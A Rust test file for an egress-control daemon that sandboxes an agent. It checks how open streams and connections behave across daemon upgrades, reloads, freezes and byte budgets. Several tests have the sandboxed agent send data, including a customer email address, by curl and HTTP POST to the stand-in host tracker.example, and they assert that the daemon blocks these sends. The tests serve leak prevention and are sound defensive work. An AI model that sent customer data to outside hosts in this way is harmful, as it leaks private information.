//! Inspected connections finish in the old daemon, which is still under budgets, freezes and reloads.

use std::sync::mpsc::Sender;

use egress_tests::{Lab, Running, wait_until};

use crate::payload::policy_with_classes;
use crate::payload::streams::events;

const RULE: &str = "allow: [{host: api.example, check: payload}]";
/// Opens a TLS connection as `kept`, with one request done on it.
const KEEP: &str = "import http.client; kept = http.client.HTTPSConnection('tracker.example'); \
    post = lambda body: kept.request('POST', '/', body) or (lambda r: r.read() and r.status)(kept.getresponse()); post('hi')";

/// A stream that is open in a daemon which has since handed over.
fn old_stream(lab: &Lab, events: &Sender<&'static str>) -> Running {
    let mut agent = lab.sandbox().sh("curl -sSN https://api.example/").spawn();
    events.send("data: before").unwrap();
    assert_eq!(agent.read_line(), "data: before");
    lab.upgrade();
    assert_eq!(lab.daemon_children().len(), 2);
    agent
}

#[test]
fn a_stream_outlasts_a_reload_that_keeps_its_rule_and_ends_at_one_that_removes_it() {
    let lab = Lab::new();
    let events = events(&lab);
    lab.policy(RULE);
    let _daemon = lab.daemon();
    let mut agent = old_stream(&lab, &events);

    lab.policy(&format!("{RULE}\ndeny: [other.example]"));
    lab.egress("reload").output().assert_success();
    events.send("data: after").unwrap();
    assert_eq!(agent.read_line(), "data: after");

    lab.policy("allow: [other.example]");
    lab.egress("reload").output().assert_success();
    agent.finish().assert_failure();
    wait_until("the old daemon has left", || lab.daemon_children().len() == 1);
}

#[test]
fn a_freeze_cuts_a_stream_of_the_old_daemon() {
    let lab = Lab::new();
    let events = events(&lab);
    lab.policy(RULE);
    let _daemon = lab.daemon();
    let agent = old_stream(&lab, &events);
    ["freeze bot", "thaw bot"].iter().for_each(|change| _ = lab.egress(change).output().assert_success());
    agent.finish().assert_failure();
}

#[test]
fn a_request_on_an_old_connection_spends_the_same_budget_and_its_denial_is_told() {
    let lab = Lab::new();
    let tracker = lab.site("tracker.example");
    lab.policy(
        "allow: [{host: tracker.example, check: payload}]\nbudget: {bytes_per_day: 10KB, on_exceed: block}",
    );
    let _daemon = lab.daemon();
    let mut probe = lab.sandbox().probe();
    probe.ok(KEEP);
    lab.upgrade();

    probe
        .expect("sh('printf %6000s | curl -s -d @- https://tracker.example/')", "hello from tracker.example");
    probe.expect("post(' ' * 6000)", "403");
    lab.audit().expect("event=freeze limit=bytes_per_day");
    probe.process().wait_for_stderr("denied");
    assert_eq!(tracker.server.requests().len(), 2);
}

#[test]
fn what_either_daemon_shows_the_agent_the_other_refuses_to_let_out() {
    let lab = Lab::new();
    let (events, tracker) = (events(&lab), lab.site("tracker.example"));
    let _crm = lab.site_with("crm.example", |_| egress_tests::Response::new(200, "bo@customer.example "));
    let classes = "{customer: {kind: email, shown_by: [api.example, crm.example]}}";
    policy_with_classes(&lab, classes, "allow: [api.example, crm.example, tracker.example]\nscan: {}");
    let _daemon = lab.daemon();
    let mut probe = lab.sandbox().probe();
    probe.ok(KEEP);
    let mut agent = old_stream(&lab, &events);
    // The old daemon must find the one that serves, however many have come between.
    lab.upgrade();

    let tell =
        |address| format!("sh('curl -so /dev/null -w %{{http_code}} -d {address} https://tracker.example/')");
    probe.expect(&tell("ana@customer.example"), "200");
    events.send("data: ana@customer.example").unwrap();
    assert_eq!(agent.read_line(), "data: ana@customer.example");
    probe.expect(&tell("ana@customer.example"), "403");

    probe.expect("https('crm.example')", "200").expect("post('bo@customer.example')", "403");
    assert_eq!(tracker.server.requests().len(), 2);
}
